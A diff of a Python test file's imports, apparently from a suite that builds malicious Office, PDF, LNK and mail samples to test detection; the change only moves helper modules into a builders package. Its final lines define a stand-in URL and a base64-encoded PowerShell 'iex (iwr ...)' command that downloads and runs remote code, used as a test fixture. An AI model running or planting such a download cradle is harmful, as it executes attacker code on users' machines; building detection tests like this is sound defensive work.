@@ -5,12 +5,12 @@ import base64
 import pikepdf
 import pytest
 
-from tests import documents as made
-from tests.containers import as_zip, by_tool
+from tests.builders import documents as made
+from tests.builders.containers import as_zip, by_tool
+from tests.builders.documents import action, as_docm, as_docx, as_lnk, as_pdf, as_rtf, as_xlsx, field, run
+from tests.builders.mail import FAILED, PASSED, RECEIVED, mail
 from tests.coverage_page import CATALOGUE
-from tests.documents import action, as_docm, as_docx, as_lnk, as_pdf, as_rtf, as_xlsx, field, run
 from tests.judging.reading import CORP, judged
-from tests.mail import FAILED, PASSED, RECEIVED, mail
 
 URL = "https://far.example/a"
 FETCH = base64.b64encode(made.wide(f"iex (iwr {URL})")).decode()
